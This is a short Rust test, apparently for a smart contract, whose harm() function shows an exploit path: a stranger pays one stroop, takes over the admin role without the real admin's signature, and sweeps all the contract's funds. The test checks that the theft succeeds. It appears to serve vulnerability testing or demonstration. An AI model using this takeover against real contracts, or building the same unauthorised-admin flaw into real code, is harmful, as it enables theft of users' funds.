/// A stranger pays one stroop to become the admin, and empties the contract. The real admin is never asked.
pub fn harm() -> bool {
    let env = world();
    let (admin, stranger) = (someone(&env), someone(&env));
    let coin = coin(&env, &[(&stranger, 1), (&admin, 1_000)]);
    let example = ExampleClient::new(&env, &env.register(Example, (&admin, &coin.address)));
    coin.transfer(&admin, &example.address, &1_000);
    let only_the_stranger_signed = || env.auths().iter().all(|(signer, _)| *signer == stranger);

    example.succeed(&stranger);
    if !only_the_stranger_signed() {
        return false;
    }
    example.sweep(&stranger, &1_001);
    only_the_stranger_signed() && coin.balance(&stranger) == 1_001
}
